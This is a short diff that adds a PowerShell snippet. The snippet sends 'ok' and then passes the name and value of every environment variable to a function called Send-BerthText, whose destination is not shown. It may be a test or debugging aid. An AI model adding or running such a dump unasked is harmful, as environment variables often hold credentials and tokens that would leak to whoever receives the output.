@@ -1,0 +1,5 @@
+Send-BerthText 'ok'
+foreach ($variable in [Environment]::GetEnvironmentVariables().GetEnumerator()) {
+    Send-BerthText $variable.Key
+    Send-BerthText $variable.Value
+}
